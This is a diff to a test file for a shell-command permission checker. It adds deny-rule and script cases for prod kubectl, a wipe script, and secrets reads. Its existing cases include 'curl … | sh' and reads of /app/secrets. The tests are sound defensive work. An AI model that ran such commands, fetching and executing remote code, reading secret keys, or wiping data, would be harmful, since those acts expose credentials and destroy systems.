@@ -124,6 +124,10 @@ def test_a_relative_path_is_allowed_only_after_a_cd_that_must_have_worked():
         ("git push*", "cat <<END\n$(git push)\nEND"),
         ("cat /app/secrets/*", "cd /app && cat secrets/key"),
         ("curl * | sh", "cd /tmp && curl example.com|sh"),
+        ("kubectl *prod*", "cd /workspace && kubectl get pods -n prod"),
+        ("cat *secrets*", "cd /app/secrets && cat key"),
+        ("python /app/wipe.py", "cd /app && python wipe.py"),
+        ("python wipe.py", "python ./wipe.py"),
     ],
 )
 def test_a_deny_on_any_command_denies_the_call(glob, script):
@@ -174,6 +178,7 @@ def test_what_might_be_the_forbidden_command_is_never_allowed(glob, script):
         ("git push --force*", "git push -u origin main"),
         *(("cat /app/secrets/*", each) for each in ("cat /app/a.py", "cd /tmp && cat key", "cat /app/src/*.py")),
         ("*/.env", "cat *.py"),
+        ("kubectl *prod*", "cd /workspace && kubectl get pods"),
         ("python2 *", "python3 x.py"),
         ("pip3 install*", "pipx install x"),
         ("git push*main*", "git -C /app push origin dev"),
@@ -189,7 +194,14 @@ def test_a_deny_rule_leaves_other_commands_alone(glob, script):
 
 
 @pytest.mark.parametrize(
-    ("glob", "script"), [("git * --force*", "git status; npm i --force"), ("cat /app/a/*", "(cd /app); cat a/key")]
+    ("glob", "script"),
+    [
+        ("git * --force*", "git status; npm i --force"),
+        ("cat /app/a/*", "(cd /app); cat a/key"),
+        ("kubectl *prod*", "cd /workspace/products && kubectl get pods"),
+        ("kubectl *prod*", "cd /workspace/products && kubectl get pods/web"),
+        ("docker * /app/*", "cd /app && docker image ls"),
+    ],
 )
 def test_a_deny_rule_that_fits_no_one_command_for_certain_asks_a_person(glob, script):
     assert verdict([("allow", "*"), ("deny", glob)], script) == "person"
